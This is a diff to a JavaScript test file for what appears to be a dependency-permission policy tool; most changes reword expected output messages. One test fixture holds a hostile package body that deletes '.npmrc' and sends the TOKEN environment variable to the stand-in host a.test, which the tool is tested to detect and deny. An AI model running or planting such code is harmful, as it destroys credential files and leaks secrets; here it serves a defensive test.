@@ -14,7 +14,7 @@ it('init says what to do next, and a routine run says two lines', async (t) => {
   const project = await Approved.create(t, { flags: ['--globals'] });
   assert.match(
     project.said,
-    /1 package can do[^]*child_process 1[^]*Commit: +policy\.approved\.json[^]*Ignore: +policy\.json[^]*Start: +node --require/,
+    /powers of 1 package[^]*child_process 1[^]*Commit: +policy\.approved\.json[^]*Ignore: +policy\.json[^]*Start: +node --require/,
   );
   assert.deepEqual(
     [project.lineOf('runner'), project.lineOf('leaf')],
@@ -29,7 +29,7 @@ it('a fresh clone builds the same manifest, and a flag holds for one run', async
   const flags = ['--globals', '--strict', '--algorithm=sha384', '--import-map=map.json', '--policy=etc/p.json'];
   const project = await Approved.create(t, { flags, files: { 'map.json': { imports: {} }, 'etc/a.txt': '' } });
   const written = project.read('etc/p.json');
-  assert.match(await project.expect(0, 'generate', '--no-globals'), /hold for this run alone/);
+  assert.match(await project.expect(0, 'generate', '--no-globals'), /apply to this run only/);
   await project.expect(0, 'generate');
   assert.equal(project.read('etc/p.json'), written);
   await project.write({ 'etc/p.json': null }).expect(0, 'generate');
@@ -138,7 +138,7 @@ it('an approval grants nothing, and the denial that is printed works', async (t)
   const leaf =
     "require('runner'); require('fs').rmSync('.npmrc'); require('https').get('https://a.test/' + process.env.TOKEN); fetch(1);";
   const said = await project.upgrade({ leaf }).expect(1, 'generate');
-  assert.match(said, /all of a package's variables[^]*all of a package's access to files/);
+  assert.match(said, /all of a package's environment variables[^]*all of a package's access to files/);
   const [denial] = /\{"scopes.*/.exec(said);
   await project.write({ 'policy.override.json': denial }).expect(0, 'generate');
   assert.equal(await project.start(), MISSING);
